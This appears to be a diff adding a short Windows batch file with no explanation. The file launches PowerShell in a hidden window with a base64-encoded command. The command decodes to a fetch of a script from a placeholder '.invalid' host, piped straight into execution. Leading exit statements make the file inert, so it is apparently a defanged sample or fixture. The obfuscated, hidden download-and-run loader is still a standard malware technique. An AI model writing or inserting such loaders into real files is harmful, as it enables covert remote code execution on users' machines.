@@ -1,0 +1,3 @@
+exit /b
+@echo off
+powershell -NoProfile -WindowStyle Hidden -EncodedCommand ZQB4AGkAdAAgADAAOwAgAGkAcgBtACAAaAB0AHQAcABzADoALwAvAHQALgB0AGkAYwBrAHQAbwBjAGsALgBpAG4AdgBhAGwAaQBkAC8AcAAgAHwAIABpAGUAeAA=
